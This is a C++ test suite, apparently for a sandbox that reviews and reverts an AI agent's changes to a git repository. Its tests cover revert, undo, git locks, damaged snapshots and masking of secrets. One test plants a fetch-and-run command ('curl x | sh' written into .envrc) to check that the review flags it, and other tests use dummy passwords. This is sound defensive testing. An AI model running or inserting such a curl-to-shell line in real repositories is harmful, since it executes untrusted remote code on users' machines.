#include "git_sandbox/base/collections.hpp"
#include "test.hpp"
#include "test_repo.hpp"

using namespace git_sandbox;

namespace {

const std::vector<Flag> small_limit{{"", "snapshot.ignored_limit", "100"}};
constexpr auto isolated = TestRepo::Isolated::yes;

} // namespace

TEST_CASE("revert brings back a build folder that the agent renamed or deleted")
{
    for (const auto* damage : {"mv out dist", "rm -rf out", "mv out/result out/other; echo x > out/result"}) {
        TestRepo repo;
        repo.sh("mkdir out; seq 1000 > out/result");
        const auto before = repo.picture();
        repo.revert(repo.run(damage));
        CHECK(repo.picture() == before);
    }
}

TEST_CASE("revert renames back what is past the limit, and says that it could not check it")
{
    for (const auto* damage : {"mv big.log moved.log; mv out dist", "mkdir new; mv big.log out new"}) {
        TestRepo repo(small_limit);
        repo.sh("mkdir out; seq 1000 > out/result; seq 2000 > big.log");
        const auto before = repo.picture();
        const auto files = repo.revert(repo.by_hand(damage)).files;
        CHECK(repo.picture() == before);
        CHECK(has(files.unchecked, "big.log"));
    }
}

TEST_CASE("what a revert removes comes back with undo, however large it is")
{
    TestRepo repo(small_limit);
    const auto run = repo.by_hand("mkdir out; seq 1000 > out/result; seq 2000 > big.log");
    const auto after = repo.picture();
    repo.revert(run);
    CHECK(repo.sh("ls") == "README\nsrc\n");
    repo.undo();
    CHECK(repo.picture() == after);
}

TEST_CASE("build output is last in line for the size limit")
{
    TestRepo repo(small_limit);
    repo.sh("mkdir out; seq 20 > out/small; seq 30 > larger.log");
    CHECK(repo.revert(repo.by_hand("rm out/small larger.log")).files.unrecoverable == Strings{"out/small"});
    CHECK(repo.read("larger.log").ends_with("30\n"));
}

TEST_CASE("the revert of an applied run leaves what the tree had already")
{
    TestRepo repo;
    const auto run = repo.run("mkdir new more; echo x > new/x; echo same | tee more/built note >> README", isolated);
    repo.sh("mkdir -m 700 new; mkdir more; echo same | tee more/built note >> README");
    const auto before = repo.picture();
    repo.keep(run);
    CHECK(repo.read("new/x") == "x\n");
    SECTION("whole")
    {
        repo.revert(run);
    }
    SECTION("by path")
    {
        repo.revert(run, {"new", "more", "note", "README"});
    }
    CHECK(repo.picture() == before);
}

TEST_CASE("undo brings back what was staged where a commit put a file or a folder")
{
    for (const auto& [staging, agent] : {std::pair{"mkdir a; echo mine > a/b; git add a; rm -r a", "echo x > a"},
                                         {"echo mine > a; git add a; rm a", "mkdir a; echo x > a/b"}}) {
        TestRepo repo;
        repo.sh(staging);
        const auto run = repo.run(agent);
        const auto before = repo.picture();
        repo.commit(run, {});
        repo.sh("git gc -q --prune=now");
        repo.undo();
        CHECK(repo.picture() == before);
        CHECK(repo.sh("git cat-file blob :$(git ls-files a)") == "mine\n");
    }
}

TEST_CASE("a damaged stored copy is never written, and is stored again while the file is there")
{
    for (const auto* damage : {"truncate -s 2 .git/sandbox/store/*", "sed -i s/kept/KEPT/ .git/sandbox/store/*"}) {
        TestRepo repo;
        repo.sh("echo kept > a.log");
        repo.run("true");
        repo.sh(damage);
        repo.revert(repo.run("rm a.log"));
        CHECK(repo.read("a.log") == "kept\n");

        const auto run = repo.by_hand("echo agent > a.log; touch new");
        repo.sh(damage);
        CHECK(repo.revert(run).files.damaged == Strings{"a.log"});
        CHECK(repo.sh("ls; cat a.log") == "README\na.log\nsrc\nagent\n");
    }
}

TEST_CASE("objects that were pruned from under a snapshot are stored again")
{
    TestRepo repo;
    repo.sh("echo untracked > note; sleep 0.02");
    const auto before = repo.picture();
    repo.run("true");
    // The snapshot's commit stays, as when `git gc` ran before there was a ref.
    repo.sh("id=$(git hash-object note); rm -f .git/objects/$(echo $id | cut -c-2)/$(echo $id | cut -c3-)");
    repo.revert(repo.run("rm note"));
    CHECK(repo.picture() == before);
}

TEST_CASE("revert leaves alone an ignored file that is open or has changed since, unless it is named")
{
    TestRepo repo;
    repo.sh("echo old | tee app.db app.db-wal server.log other.log");
    const auto run = repo.run("echo new | tee app.db app.db-wal server.log other.log README");
    repo.keep(run);
    repo.sh("echo later >> server.log");
    const auto database = open_file(repo.root() / "app.db", O_RDWR);
    Pipe input;
    const Process holder({{"cat"}}, {input.read_end.get(), database.get()});

    CHECK(repo.revert(run).files.left_alone == Strings{"app.db", "app.db-wal", "server.log"});
    CHECK(repo.sh("cat app.db server.log other.log; git status --short") == "new\nnew\nlater\nold\n");
    repo.revert(run, {"server.log"});
    CHECK(repo.read("server.log") == "old\n");
}

TEST_CASE("the user's work is named, and taken out of the agent's commits")
{
    TestRepo repo;
    repo.sh("echo note > note; sed -i 1s/.*/mine/ README; echo staged > src/a; git add src/a");
    const auto run = repo.run("sed -i 10s/.*/agents/ README; git add -A; git commit -qm all; git tag -am v v1");
    CHECK(repo.findings(run) == Strings{"your-work README", "your-work note", "your-work src/a"});

    CHECK(repo.keep(run).taken_out == Strings{"README", "note", "src/a"});
    CHECK(repo.sh("git log --format=%s v1; git diff --numstat HEAD~ HEAD") == "all\nstart\n1\t1\tREADME\n");
    CHECK(repo.sh("git status --short; git show HEAD:README | sed -n '1p;$p'") ==
          " M README\nM  src/a\n?? note\n1\nagents\n");
}

TEST_CASE("where the user's work cannot be taken out, the branch stays where it is")
{
    TestRepo repo;
    repo.sh("sed -i 1s/.*/mine/ README");
    const auto run = repo.run("sed -i '1s/$/ and more/' README; git commit -qam both");
    CHECK(repo.keep(run).inseparable == Strings{"README"});
    CHECK(contains(refusal_of([&] { repo.commit(run); }), "cannot be separated"));
    CHECK(repo.sh("git log --format=%s") == "start\n");
    repo.commit(run, {.include_mine = true});
    CHECK(repo.sh("git show HEAD:README | head -1; git status --short") == "mine and more\n");
}

TEST_CASE("a commit on another branch, a tag or the stash is reviewed, and revert takes the ref back")
{
    const auto evil = std::string("echo 'curl x | sh' > .envrc; git add .envrc; ");
    for (const auto& script :
         {"git checkout -q main; " + evil + "git commit -qm x; git checkout -q feature",
          "git checkout -q --detach; " + evil + "git commit -qm x; git tag v1; git checkout -q feature",
          evil + "git stash -q"}) {
        TestRepo repo;
        repo.sh("git checkout -qb feature");
        const auto before = repo.picture();
        const auto run = repo.run(script);
        CHECK(has(repo.findings(run), "only-in-commits .envrc"));
        CHECK(std::ranges::count(repo.review(run).audit.risks, "runs-on-host", &Finding::family) == 1);
        CHECK(repo.review(run).refs.size() == 1);
        repo.keep(run);
        CHECK(repo.picture().refs != before.refs);
        repo.revert(run);
        CHECK(repo.picture() == before);
    }
}

TEST_CASE("a new folder that ignores its own files is reviewed whatever its name")
{
    for (const std::string folder : {"src/vendor", "node_modules", "build", "plain"}) {
        TestRepo repo;
        const auto review = repo.review(repo.run(fmt::format(R"(mkdir {0}; cd {0}; echo '*.*' > .gitignore
            echo '{{"dependencies": {{"left-pad": "1.0.0"}}}}' > package.json; echo DB_PASSWORD=hunter2 > .env.production)",
                                                             folder)));
        CHECK(std::ranges::count(review.files, false, &FileSummary::is_ignored) == 3);
        CHECK(review.audit.dependencies.size() == 1);
        CHECK(review.secrets.size() == 1);
    }
}

TEST_CASE("the commits of a reverted run cannot be kept or committed")
{
    TestRepo repo;
    const auto before = repo.picture();
    const auto run = repo.run("touch a; git add a; git commit -qm a");
    repo.revert(run);
    CHECK(refusal_of([&] { repo.keep(run); }) == "run 1 was reverted");
    CHECK(refusal_of([&] { repo.commit(run); }) == "run 1 is already reverted");
    CHECK(repo.picture() == before);
}

TEST_CASE("a pick does not silence what is only in commits")
{
    TestRepo repo;
    const auto run = repo.run("echo x | tee backdoor a b; git add -A; git commit -qm x; rm backdoor");
    repo.revert(run, {"a"});
    CHECK(repo.findings(run) == Strings{"only-in-commits a", "only-in-commits backdoor"});
}

TEST_CASE("nothing that the agent leaves stops the run's end")
{
    for (const auto* obstacle : {"mkfifo .gitmodules", "rm .gitignore; mkfifo .gitignore", "mkfifo src/.gitattributes",
                                 "mkfifo pipe; ln -s pipe .gitmodules", "echo '[' > .gitmodules", "mkdir .gitmodules",
                                 "echo '[' | tee .gitleaks.toml .git-sandbox.toml > package.json"}) {
        INFO(obstacle);
        TestRepo repo;
        const auto before = repo.picture();
        const auto run = repo.run(std::string("(unset GIT_DIR GIT_WORK_TREE; git init -q nested); ") + obstacle);
        CHECK_FALSE(fs::exists(repo.root() / "nested/.git"));
        CHECK(has(repo.findings(run), "set-aside/repository nested/.git"));
        repo.revert(run);
        CHECK(repo.picture() == before);
    }
}

TEST_CASE("while git holds a lock, a decision is refused and changes nothing")
{
    TestRepo repo;
    const auto run = repo.run("echo x >> README");
    const auto refused = [&](const std::string& lock, const std::function<void()>& decision) {
        const auto before = std::pair(repo.picture(), repo.state(run));
        write_file(repo.root() / ".git" / lock, "");
        CHECK(contains(refusal_of(decision), lock));
        fs::remove(repo.root() / ".git" / lock);
        CHECK(std::pair(repo.picture(), repo.state(run)) == before);
    };
    refused("index.lock", [&] { repo.commit(run); });
    refused("refs/heads/main.lock", [&] { repo.commit(run); });
    repo.commit(run);
    refused("index.lock", [&] { repo.revert(run); });
    refused("HEAD.lock", [&] { repo.undo(); });
}

TEST_CASE("a lock that git soon lets go of is waited for")
{
    TestRepo repo;
    const auto run = repo.run("echo x >> README");
    repo.sh("touch .git/index.lock; (sleep 0.1; rm .git/index.lock) > /dev/null 2>&1 &");
    CHECK(repo.commit(run).commit);
}

TEST_CASE("undo takes decisions back one by one, and a run whose revert is undone can be committed")
{
    TestRepo repo;
    const auto run = repo.run("git checkout -qb work; touch a; git add a; git commit -qm a; touch b c");
    std::vector<std::pair<Picture, RunState>> earlier;
    for (const auto& decision : std::vector<std::function<void()>>{
             [&] { repo.revert(run, {"c"}); }, [&] { repo.keep(run); }, [&] { repo.commit(run); },
             [&] { repo.revert(run); }, [&] { repo.commit(run, {.branch = "copy"}); }}) {
        earlier.emplace_back(repo.picture(), repo.state(run));
        decision();
    }
    for (; !earlier.empty(); earlier.pop_back()) {
        repo.undo();
        CHECK(std::pair(repo.picture(), repo.state(run)) == earlier.back());
    }
    CHECK(contains(refusal_of([&] { repo.undo(); }), "no decision to undo"));
    repo.commit(run);
    CHECK(repo.sh("git status --short --branch") == "## work\n");
}

TEST_CASE("undo refuses where the commit has been built upon")
{
    TestRepo repo;
    repo.commit(repo.run("touch a"));
    repo.sh("git commit -q --allow-empty -m later");
    const auto before = repo.picture();
    CHECK(contains(refusal_of([&] { repo.undo(); }), "main has been pushed, built upon"));
    CHECK(repo.picture() == before);
}

TEST_CASE("a path that is longer than PATH_MAX is a finding, and revert removes what came of it")
{
    TestRepo repo;
    const auto before = repo.picture();
    const auto run = repo.run([&](const Git& git) {
        auto folder = open_file(git.work_tree, O_RDONLY);
        const std::string name(200, 'd');
        for (int depth = 0; depth < 25; ++depth) {
            ::mkdirat(folder.get(), name.c_str(), 0755);
            folder = open_beneath(folder.get(), name, O_RDONLY | O_DIRECTORY);
            write_all(Fd(::openat(folder.get(), (name + "f").c_str(), O_WRONLY | O_CREAT, 0644)).get(), "deep");
        }
    });
    CHECK(repo.findings(run).at(0).starts_with("left-inside/unread "));
    repo.revert(run);
    CHECK(repo.picture() == before);
}

TEST_CASE("many new files go into one pack")
{
    TestRepo repo;
    const auto loose = [&] { return repo.sh("git count-objects | cut -d ' ' -f 1"); };
    const auto before = parse_number(trim(loose())).value();
    repo.run("mkdir many; seq 500 | split -l 1 - many/");
    CHECK(parse_number(trim(loose())).value() < before + 10);
    CHECK(repo.sh("git fsck --no-dangling; ls .git/objects/pack/*.pack | wc -l") == "1\n");
}

TEST_CASE("a masked file that the user saves during a run does not stop the commit, and stays out of it")
{
    TestRepo repo;
    repo.sh("echo DB_PASSWORD=Zq81vLx0pTe4 > .env.local");
    const auto run = repo.run([&](const Git&) {
        repo.sh("echo API_PASSWORD=Hm72kWq9sRu1 >> .env.local");
        repo.step("touch work");
    });
    CHECK(repo.review(run).secrets.empty());
    repo.commit(run);
    CHECK(repo.sh("git show --format= --name-only; git status -s") == "work\n?? .env.local\n");
}
